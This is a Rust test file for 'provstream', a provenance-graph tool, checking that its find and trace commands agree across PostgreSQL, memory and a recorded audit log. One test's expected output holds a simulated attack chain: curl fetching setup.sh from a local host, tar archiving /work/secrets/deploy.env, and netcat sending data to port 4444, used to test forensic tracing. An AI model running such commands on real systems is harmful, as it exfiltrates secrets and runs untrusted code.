//! `provstream find` and `trace`, on PostgreSQL and on files.

use std::collections::BTreeSet;

use prost::Message;
use provstream::config::StoreConfig;
use provstream::graph::{
    Direction, Graph, Limits, MemoryGraph, Period, Search, Term, print, trace,
};
use provstream::store::StoredGraph;
use provstream_proto::{PropertyData, ProvenanceEvent};
use rand::rngs::StdRng;
use rand::seq::IndexedRandom;
use rand::{RngExt, SeedableRng};
use serde_json::Value;

use crate::store::{Store, event, object};
use crate::support::{Role, Run, assert_contains, provstream};

/// Few nodes, and times that tie, so that scans start in the midst of their edges.
fn random_events(count: u64) -> Vec<ProvenanceEvent> {
    let random = &mut StdRng::seed_from_u64(6);
    let kinds = [
        ("ProcessStart", "Process", 0),
        ("ProcessStop", "Process", 0),
        ("Information", "Process", 0),
        ("FileRead", "File", 20),
        ("FileWrite", "File", 20),
        ("FileOpen", "File", 20),
        ("TcpConnect", "Ip", 40),
        ("DnsQueryComplete", "Dns", 60),
    ];
    let make = |number| {
        let &(event_type, object_type, first) = kinds.choose(random).unwrap();
        let (agent, source, destination) =
            (random.random_range(1..3), random.random_range(0..12), random.random_range(0..12));
        let name = [r"C:\Users\a_b", "/tmp/axb", "/tmp/100%", "/tmp/É"].choose(random).unwrap();
        let destination = object(object_type, agent, first + destination);
        ProvenanceEvent {
            boot_id: (number * 2 / count) as u32,
            agent_monotonic_time: number % (count / 2) / 4,
            event_type: event_type.to_owned(),
            source: Some(object("Process", agent, source).with("pid", source % 3)),
            destination: Some(destination.with("path", *name).with("port", number % 5)),
            properties: [("open".to_owned(), PropertyData::plain(random.random::<bool>()))].into(),
            late: random.random_ratio(1, 10),
            ..event(agent, number)
        }
    };
    (0..count).map(make).collect()
}

#[test]
fn postgresql_answers_as_memory_does() {
    let (store, events) = (Store::new(1), random_events(240));
    let (_writer, mut memory) = (store.start(), MemoryGraph::default());
    for (done, batch) in events.chunks(80).enumerate() {
        store.send(batch.iter().cloned());
        store.wait_for_edges((done + 1) * 80);
        // Each batch gets a day of its own.
        store.database.query(
            "SELECT open_day(min(day) - 1) FROM edges; UPDATE edges SET day = day - 1;
             UPDATE nodes SET first_day = first_day - 1, last_day = last_day - 1",
        );
        batch.iter().for_each(|event| memory.add(&event.encode_to_vec()).unwrap());
    }
    let config =
        StoreConfig { url: Some(store.database.url.as_str().into()), ..StoreConfig::default() };
    let stored = StoredGraph::open(&config).unwrap();
    let everything = Search::new(Term::Text(String::new()));
    let nodes = memory.find(&everything).unwrap();
    assert_eq!(stored.find(&everything).unwrap().len(), nodes.len());

    let time = |second: i64| jiff::Timestamp::from_second(1_700_000_000 + second).unwrap();
    let period = Period { since: time(60), until: time(200) };
    let texts = ["", r"c:\users", "a_b", "%", "É"].map(|text| Term::Text(text.to_owned()));
    for term in texts.into_iter().chain([Term::Number(1)]) {
        let (agents, types) = (vec![nodes[0].agent_id], vec!["file".into(), "process".into()]);
        let narrow = Search { agents, types, period, limit: 4, term: term.clone() };
        for search in [Search::new(term), narrow] {
            let found = |graph: &dyn Graph| {
                let nodes = graph.find(&search).unwrap();
                Vec::from_iter(
                    nodes.iter().map(|node| print::node_json(node, &graph.hosts().unwrap())),
                )
            };
            assert!(!found(&memory).is_empty(), "{search:?}");
            assert_eq!(found(&stored), found(&memory), "{search:?}");
        }
    }
    let skip = vec!["fileopen".to_owned()];
    let narrow = Limits { edges: 2, nodes: 20, period, skip, ..Limits::default() };
    for (node, limits) in nodes.iter().zip([Limits::default(), narrow].iter().cycle()) {
        for direction in [Direction::Backward, Direction::Forward] {
            let printed = |graph: &dyn Graph| {
                let start = graph.nodes(&[node.id]).unwrap().remove(0);
                let (trace, mut out) =
                    (trace(graph, start, direction, limits).unwrap(), Vec::new());
                print::node_link(&trace, &graph.hosts().unwrap(), &mut out).unwrap();
                String::from_utf8(out).unwrap()
            };
            assert_eq!(printed(&stored), printed(&memory));
        }
    }
}

fn json_lines(text: &str) -> Vec<Value> {
    text.lines().map(|line| serde_json::from_str(line).unwrap()).collect()
}

#[test]
fn the_commands_filter_and_say_what_is_wrong_or_cut() {
    let store = Store::new(1);
    let _writer = store.start();
    let properties = [("host".to_owned(), PropertyData::plain("Web-1"))].into();
    store.send([ProvenanceEvent { properties, ..event(1, 0) }, event(1, 1), event(2, 70)]);
    store.wait_for_edges(3);
    let run = |line: &str| store.command(&Vec::from_iter(line.split(' '))).finish();
    let names = |line| {
        let found = json_lines(&run(&format!("find {line} --json")).success());
        Vec::from_iter(found.iter().map(|node| node["name"].as_str().unwrap_or("-").to_owned()))
    };
    assert_eq!(names("7"), ["-", "-"]);
    assert_eq!(names("7 --text"), ["/70"]);
    assert_eq!(names("/ --host WEB-1"), ["/1", "/0"]);
    assert_eq!(names("/ --host 00000000-0000-0002"), ["/70"]);
    assert_eq!(names("/ --since 2023-11-14T22:13:21 --until 2023-11-14T22:14"), ["/1"]);
    assert_eq!(names("7 --type file"), [""; 0]);
    assert_contains(&run("find / --limit 2").stderr, "cut: these are the newest 2");
    run("find / --host web-2").failure(1, "no host is called");
    run("find / --since 1h --until 2h").failure(2, "swap them");
    run("trace 0000").failure(1, "several identities");
    run("trace ffff").failure(1, "no identity starts with");
    run("trace /tmp/x").failure(2, "provstream find");

    let process = "trace 00000000000000000000000000000001 --forward";
    assert_contains(&run(&format!("{process} --max-nodes 2")).success(), "cut: ");
    let graph = &json_lines(&run(&format!("{process} --depth 0 --output json")).success())[0];
    assert_eq!(
        (&graph["graph"]["cut"], &graph["nodes"][0]["host"]),
        (&true.into(), &"Web-1".into())
    );
}

const BUILD_01: &str = concat!(env!("CARGO_MANIFEST_DIR"), "/src/demo/build-01.audit.log.gz");
const AGENT: &str = "00000000-0000-4000-8000-0000000000b1";

fn from_the_log(args: &[&str]) -> String {
    provstream(args).args(["--agent-id", AGENT, "--file", BUILD_01]).succeed()
}

fn first_id(found: &str) -> String {
    json_lines(found)[0]["id"].as_str().unwrap().to_owned()
}

/// The names of the nodes of one type.
fn names_in(trace: &str, object_type: &str) -> BTreeSet<String> {
    let trace: Value = serde_json::from_str(trace).unwrap();
    let nodes =
        trace["nodes"].as_array().unwrap().iter().filter(|node| node["type"] == object_type);
    nodes.map(|node| node["name"].as_str().unwrap().to_owned()).collect()
}

#[test]
fn the_recorded_incident_is_told_alike_by_the_store_and_by_the_log() {
    let store = Store::new(3);
    store.site.set(Role::EventProcessor, "processor.flush_timeout", "1s");
    store.site.set(Role::EventProcessor, "processor.offset_commit_interval", "200ms");
    let _services = [store.site.command(Role::EventProcessor, &["run"]).start(), store.start()];
    store.site.command(Role::Agent, &["ship", BUILD_01, "--agent-id", AGENT]).succeed();
    store.wait_for_edges(provstream(&["resolve", BUILD_01]).succeed().lines().count());
    let ask = |args: &[&str]| {
        let stored = store.command(args).succeed();
        assert!(stored == from_the_log(args), "the answers to {args:?} differ");
        stored
    };

    let connection = first_id(&ask(&["find", "4444", "--json"]));
    let causes = ask(&["trace", &connection[..8], "--output", "json"]);
    assert_eq!(
        Vec::from_iter(names_in(&causes, "Process")),
        [
            "/bin/sh /sbin/guest-init",
            "/bin/sh /work/bin/build-job job-0226 mod10",
            "/bin/sh /work/bin/build-lane 0",
            "/bin/sh /work/tmp/cache-helper",
            "curl -s -o /work/tmp/setup.part http://127.0.0.1:8080/setup.sh",
            "mv /work/tmp/setup.part /work/tmp/cache-helper",
            "nc -N 127.0.0.1 4444",
            "tar -cf /work/tmp/logs.tar /work/secrets/deploy.env",
        ]
    );
    let files = names_in(&causes, "File");
    for file in ["/work/tmp/logs.tar", "/work/secrets/deploy.env", "/work/tmp/cache-helper"] {
        assert!(files.contains(file), "{file} is not in {files:?}");
    }
    assert_eq!(Vec::from_iter(names_in(&causes, "Ip")), ["127.0.0.1:4444", "127.0.0.1:8080"]);

    let script = first_id(&ask(&["find", "setup.part", "--type", "file", "--json"]));
    let effects = ask(&["trace", &script, "--forward", "--output", "json"]);
    assert_eq!(Vec::from_iter(names_in(&effects, "Ip")), ["127.0.0.1:4444"]);
    let holders = ask(&["find", "314"]);
    for holder in ["job-0192", "curl -s -o /work/tmp/setup.part", "nc -N", "job-0261"] {
        assert_eq!(holders.lines().filter(|line| line.contains(holder)).count(), 1, "{holder}");
    }
    ask(&["find", "/", "--limit", "100000", "--json"]);
}

#[test]
fn a_redirected_command_is_a_cause_of_its_output() {
    // `cksum <source >output`, where the shell opens both before it forks.
    let output = first_id(&from_the_log(&["find", "job-0231-a.o", "--json"]));
    let causes = from_the_log(&["trace", &output, "--output", "json"]);
    assert!(names_in(&causes, "Process").contains("cksum"));
    assert!(names_in(&causes, "File").contains("/work/src/mod3.c"));
}
